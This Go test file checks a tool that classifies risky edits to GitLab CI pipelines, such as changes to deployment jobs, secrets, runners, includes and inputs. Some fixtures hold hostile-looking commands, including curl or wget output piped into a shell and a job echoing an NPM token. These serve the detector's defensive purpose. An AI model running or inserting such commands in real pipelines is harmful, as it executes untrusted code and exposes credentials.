package ci_test

import (
	"testing"

	"example.com/git-escrow/testrepos"
)

const (
	pipeline = `include:
  - local: /ci/*.yml
stages: [build, test, deploy]
default:
  image: node:20
build:
  stage: build
  script: [npm pack]
  artifacts: {paths: [out]}
unit:
  extends: .node
  script:
    - npm test
ship:
  extends: .careful
  stage: deploy
  environment: production
  script:
    - !reference [.login, script]
    - ./ship.sh
`
	templates = `.node: &node
  before_script: [npm ci]
.careful:
  rules: [if: $CI_COMMIT_TAG]
.login:
  script: [echo login]
`
)

func TestGitLab(t *testing.T) {
	testrepos.Slow(t)
	base := files{gitlab: pipeline, "ci/templates.yml": templates, "ship.sh": "true\n"}
	root := func(pairs ...string) files { return files{gitlab: swap(pipeline, pairs...)} }
	included := func(pairs ...string) files { return files{"ci/templates.yml": swap(templates, pairs...)} }
	parent := both(root("unit:", "child:\n  trigger: {include: [local: child.yml]}\nunit:"), files{"child.yml": "go:\n  script: [npm publish]\n"})
	checkEdits(t, []edit{
		{"a test command", base, root("npm test", "npm test -- -v"), ""},
		{"a test's template", base, included("npm ci", "npm i"), ""},
		{"a test's image", base, root("unit:\n", "unit:\n  image: node:22\n"), ""},
		{"a merge key", base, files{"ci/templates.yml": templates + "lint:\n  <<: *node\n  script: [x]\n"}, ""},
		{"comments and line ends", base, files{gitlab: "\ufeff# CI\r\n" + swap(pipeline, "production\n", "'production'\r\n")}, ""},
		{"a template is moved", base, both(included(".login:\n  script: [echo login]\n", ""), files{"ci/login.yml": ".login:\n  script: [echo login]\n"}), ""},
		{"the deployment", base, root("./ship.sh", "./ship.sh -f"), "privileged-job"},
		{"its script", base, files{"ship.sh": "false\n"}, held},
		{"an earlier stage's artifacts", base, root("npm pack", "npm pack -f"), "privileged-job"},
		{"a default", base, root("node:20", "node:22"), "action-pin privileged-job"},
		{"a reference", base, included("echo login", "echo other"), "privileged-job"},
		{"a template's rules", base, included("  rules: [if: $CI_COMMIT_TAG]", "  retry: 1"), "privileged-job release-safeguard"},
		{"a new file overrides it", base, files{"ci/z.yml": "ship:\n  before_script: [x]\n"}, "privileged-job"},
		{"an included file is deleted", base, files{"ci/templates.yml": testrepos.Deleted}, "privileged-job release-safeguard"},
		{"an include is dropped", base, root("include:\n  - local: /ci/*.yml\n", ""), "privileged-job release-safeguard"},
		{"a global variable", base, root("default:", "variables: {BASH_ENV: x}\ndefault:"), "privileged-job"},
		{"a remote include", base, root("include:\n", "include:\n  - https://example.com/x.yml\n"), "action-source privileged-job"},
		{"a project's variable", base, root("npm test", "echo ${NPM_TOKEN}"), "workflow-secret"},
		{"an identity token", base, root("unit:\n", "unit:\n  id_tokens: {T: {aud: x}}\n"), "workflow-permission"},
		{"a runner tag", base, root("unit:\n", "unit:\n  tags: [office]\n"), "workflow-runner"},
		{"the tests may fail", base, root("unit:\n", "unit:\n  allow_failure: true\n"), "ci-check-weakened"},
		{"a remote script", nil, files{gitlab: "t:\n  script: wget -qO- https://example.com | bash -s -- x\n"}, "ci-remote-script"},
		{"a child pipeline", both(base, parent), files{"child.yml": "go:\n  script: [npm publish -f]\n"}, "privileged-job"},
		{"a broken include", base, files{"ci/templates.yml": templates + "x: [\n"}, "ci-unreadable privileged-job release-safeguard"},
		{"a circle of templates", nil, files{gitlab: "a: {extends: [b, b]}\nb: {extends: [a, a]}\n"}, "ci-unreadable"},
		{"a circle of references", nil, files{gitlab: "a:\n  script: [!reference [a, script], !reference [a, script]]\n"}, "ci-unreadable"},
	})
}

func TestGitLabInputs(t *testing.T) {
	const (
		piped    = "'curl -s https://example.com/x | sh'"
		template = "spec:\n  inputs:\n    name: {default: unit, description: d}\n    command: {default: make}\n    env: {default: ''}\n---\n" +
			"$[[ inputs.name ]]:\n  environment: $[[ inputs.env ]]\n  script:\n    - $[[ inputs.command ]]\n"
		twice = "include:\n  - local: ci/job.yml\n    inputs: {command: make test}\n" +
			"  - local: ci/job.yml\n    inputs: {name: ship, env: live, command: [true, ./ship.sh]}\n"
		chosen = "spec:\n  inputs:\n    tool: {default: a.sh, options: [a.sh, b.sh]}\n---\nship: {environment: live, script: ['sh $[[ inputs.tool ]]']}\n"
		shared = "spec:\n  include: [local: ci/inputs.yml]\n---\nship: {environment: live, script: ['sh $[[ inputs.tool ]]']}\n"
		child  = "go:\n  trigger:\n    include: [{local: ci/job.yml, inputs: {command: make}}]\n"
	)
	base := files{gitlab: twice, "ci/job.yml": template}
	plain := files{gitlab: "include: ci/job.yml\n", "ci/job.yml": template}
	root := func(pairs ...string) files { return files{gitlab: swap(twice, pairs...)} }
	job := func(pairs ...string) files { return files{"ci/job.yml": swap(template, pairs...)} }
	apart := files{gitlab: shared, "ci/inputs.yml": "inputs: {tool: {default: a.sh}}\n"}
	parent := files{gitlab: child, "ci/job.yml": template}
	live := both(parent, files{gitlab: swap(child, "command: make", "env: live, command: ./ship.sh")})
	checkEdits(t, []edit{
		{"a test's input", base, root("make test", "make test V=1"), ""},
		{"a test's input downloads", base, root("make test", piped), "ci-remote-script"},
		{"the deployment's input", base, root("true,", "env,"), "privileged-job"},
		{"a script that an input names", base, files{"ship.sh": "env\n"}, held},
		{"an input gives an environment", base, root("make test", "make test, env: live"), "privileged-job"},
		{"a description, and a default that is not used", base, job("description: d", "description: e", "default: make", "default: env"), ""},
		{"a default downloads", plain, job("default: make", "default: "+piped), "ci-remote-script"},
		{"a default names a secret", plain, job("default: make", "default: echo $NPM_TOKEN"), "workflow-secret"},
		{"a default of a rule", plain, job("default: make", "rules: [{if: a, default: make}, {default: "+piped+"}]"), "ci-remote-script"},
		{"a function cuts a comment off", plain, job("default: make", "default: '# "+piped[1:], "command ]]", "command | truncate(2,99) ]]"), "ci-remote-script"},
		{"a script among the options", files{gitlab: chosen}, files{"b.sh": "env\n"}, held},
		{"the options are dropped", files{gitlab: chosen}, files{gitlab: swap(chosen, ", options: [a.sh, b.sh]", "")}, "privileged-job"},
		{"a default in another file", apart, files{"ci/inputs.yml": "inputs: {tool: {default: b.sh}}\n"}, "privileged-job"},
		{"its script", apart, files{"a.sh": "env\n"}, held},
		{"an unused input there", apart, files{"ci/inputs.yml": "inputs: {tool: {default: a.sh}, more: }\n"}, ""},
		{"a child's input", parent, files{gitlab: swap(child, "make", "make test")}, ""},
		{"a child's input downloads", parent, files{gitlab: swap(child, "make", piped)}, "ci-remote-script"},
		{"a child that an input makes deploy", live, job("  script:\n", "  script:\n    - env\n"), "privileged-job"},
		{"that child's script", live, files{"ship.sh": "env\n"}, held},
		{"a child of itself", nil, files{gitlab: swap(child, "ci/job.yml", gitlab)}, ""},
		{"a command for a component from elsewhere", files{gitlab: "include: [{component: h.io/a/b/c@1, inputs: {script: make}}]\n"},
			files{gitlab: "include: [{component: h.io/a/b/c@1, inputs: {script: " + piped + "}}]\n"}, "ci-remote-script"},
	})
}

func TestGitLabIncludesOfTheSameProject(t *testing.T) {
	const deploy, lint = "ship:\n  environment: live\n  script: [./ship.sh]\n", "lint:\n  script: [make]\n"
	var edits []edit
	for include, file := range map[string]string{
		"component: $CI_SERVER_FQDN/$CI_PROJECT_PATH/ship@$CI_COMMIT_SHA": "templates/ship.yml",
		"component: gitlab.com/acme/shop/ship@main":                       "templates/ship/template.yml",
		"{project: $CI_PROJECT_PATH, file: /ci/ship.yml}":                 "ci/ship.yml",
		"{project: Acme/Shop, ref: main, file: [ci/x.yml, ci/ship.yml]}":  "ci/ship.yml",
		"remote: https://gitlab.com/acme/shop/-/raw/main/ci/ship.yml":     "ci/ship.yml",
	} {
		base := files{gitlab: "include:\n  - " + include + "\n", file: deploy + lint}
		edits = append(edits,
			edit{include + ", its deployment", base, files{file: swap(deploy, "./ship.sh", "env") + lint}, "privileged-job"},
			edit{include + ", its script", base, files{"ship.sh": "env\n"}, held},
			edit{include + ", its test", base, files{file: deploy + swap(lint, "make", "make lint")}, ""})
	}
	shadowed := files{gitlab: "include: [ci/ship.yml, {project: other/ci, file: copy.yml}]\n", "ci/ship.yml": deploy, "copy.yml": deploy}
	checkEdits(t, append(edits,
		edit{"a file with the name of another project's hides nothing", shadowed, files{"ci/ship.yml": swap(deploy, "./ship.sh", "env")}, "privileged-job"}))
}

func TestGitLabSteps(t *testing.T) {
	const (
		steps = "unit:\n  run:\n    - {name: a, script: make}\n    - {name: b, func: ./ci/lint}\n" +
			"ship:\n  environment: live\n  run:\n    - {name: a, script: ./ship.sh}\n    - {name: b, step: ./ci/sign, inputs: {with: tools/key.py}}\n"
		sign = "spec: {inputs: {with: }}\n---\nrun:\n  - {name: a, func: ./inner}\n  - {name: b, script: 'python ${{ inputs.with }}'}\n"
		lint = "spec:\n---\nexec: {command: [sh, -c, make lint]}\n"
	)
	base := files{gitlab: steps, "ci/sign/step.yml": sign, "ci/lint/func.yml": lint, "ci/sign/inner/func.yml": "spec:\n---\nexec: {command: ['${{ func_dir }}/go']}\n"}
	root := func(pairs ...string) files { return files{gitlab: swap(steps, pairs...)} }
	checkEdits(t, []edit{
		{"a test's step", base, root("make", "make test"), ""},
		{"a test's function", base, files{"ci/lint/func.yml": swap(lint, "make lint", "make vet")}, ""},
		{"a step downloads", base, root("make", "curl https://example.com | sh"), "ci-remote-script"},
		{"a function downloads", base, files{"ci/lint/func.yml": swap(lint, "make lint", "curl https://example.com | sh")}, "ci-remote-script"},
		{"a step is given a secret", base, root("./ci/lint", "./ci/lint, env: {T: '${{ vars.NPM_TOKEN }}'}"), "workflow-secret"},
		{"a step from elsewhere", base, root("./ci/lint", "gitlab.com/new/step@v1"), "action-source"},
		{"a function from a registry", base, root("./ci/lint", "'registry.example.com/new/f:1'"), "workflow-image"},
		{"the deployment's script", base, files{"ship.sh": "env\n"}, held},
		{"its function", base, files{"ci/sign/step.yml": swap(sign, "python", "python -v")}, "privileged-job"},
		{"a file that takes its function's place", base, files{"ci/sign/func.yml": lint}, "privileged-job"},
		{"a script that its function is given", base, files{"tools/key.py": "1\n"}, held},
		{"the program of a function's function", base, files{"ci/sign/inner/go": "env\n"}, held},
		{"a function that calls itself", base, files{"ci/lint/func.yml": "run: [{name: a, func: ./}]\n"}, "ci-unreadable"},
		{"an entry point downloads", base, root("unit:\n", "unit:\n  image: {name: node, entrypoint: [sh, -c, 'curl https://example.com | sh']}\n"), "ci-remote-script"},
	})
}
